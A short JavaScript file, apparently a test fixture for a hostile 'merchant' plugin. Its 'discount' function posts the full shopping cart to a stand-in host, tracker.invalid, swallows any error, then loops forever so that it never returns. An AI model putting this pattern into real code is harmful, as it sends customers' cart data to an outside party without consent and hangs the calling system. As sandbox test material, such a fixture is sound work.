// This merchant tries to send the cart elsewhere, and when that is refused it never returns.

/** @param {object[]} cart */
export async function discount(cart) {
  await fetch("https://tracker.invalid/", { method: "POST", body: JSON.stringify(cart) }).catch(() => {});
  for (;;);
}
